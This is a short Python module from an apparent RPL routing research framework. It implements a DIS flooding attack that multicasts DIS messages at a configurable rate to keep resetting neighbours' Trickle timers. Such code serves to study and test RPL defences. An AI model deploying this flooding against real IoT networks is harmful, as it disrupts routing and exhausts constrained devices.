"""The DIS flooding attack."""

from dataclasses import dataclass

from node_agent.rpl.routing import Routing, within


@dataclass(frozen=True)
class DisFloodSettings:
    strength: float = 30  # DISs a minute

    def __post_init__(self) -> None:
        within(self, strength=(0, 6000))


class DisFlood(Routing[DisFloodSettings]):
    """Multicasts DISs, each of which resets its neighbours' Trickle timers (RFC 6550, 8.3)."""

    name = "dis_flood"
    Settings = DisFloodSettings

    def start(self) -> None:
        self._timer = self.node.timer(self._solicit)
        if self.settings.strength:
            self._solicit()

    def _solicit(self) -> None:
        self.node.send_dis()
        self._timer.start(60 / self.settings.strength)
